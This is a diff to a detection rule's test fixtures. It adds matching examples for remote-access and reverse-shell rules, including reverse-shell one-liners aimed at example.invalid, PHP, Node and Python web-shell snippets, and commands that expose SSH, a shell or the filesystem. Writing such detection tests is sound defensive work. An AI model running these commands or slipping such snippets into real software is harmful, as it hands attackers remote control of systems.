@@ -15,6 +15,12 @@ examples:
       - 'socat - UNIX-CONNECT:/run/notes.sock'
   script.remote-access:
     match:
+      - 'ngrok tcp 22'
+      - 'ttyd -W bash'
+      - 'python3 -m http.server -d /'
+      - 'systemsetup -setremotelogin on'
+      - { files: { a.js: 'exec(req.query.c)' } }
+      - { files: { a.py: "line = request.args[\"c\"]\nos.system(line)" } }
       - 'ssh -fNR 2222:localhost:22 me@example.invalid'
       - { files: { a.php: '<?php system($_GET["c"]);' } }
     pass:
@@ -24,3 +30,18 @@ examples:
       - { body: 'ngrok http 3000', severity: note }
     pass:
       - 'ngrok config check'
+  script.reverse-shell/command:
+    match:
+      - 'exec 5<>/dev/tcp/example.invalid/9; sh <&5'
+      - 'telnet example.invalid 9 | /bin/sh'
+      - 'php -r ''$s=fsockopen("example.invalid",9);exec($c);'''
+      - 'zmodload zsh/net/tcp; ztcp example.invalid 9'
+      - { files: { a.go: "c, _ := net.Dial(\"tcp\", a)\nexec.Command(\"/bin/sh\")" } }
+      - 'msfvenom -p a'
+    pass:
+      - 'telnet example.invalid 25'
+  script.reverse-shell/piped-child:
+    match:
+      - { files: { a.py: "s = socket.socket()\nsubprocess.Popen([\"sh\"], stdin=s.fileno())" } }
+    pass:
+      - { files: { a.py: "s = socket.socket()\nsubprocess.Popen([\"gzip\"], stdin=s.fileno())" } }
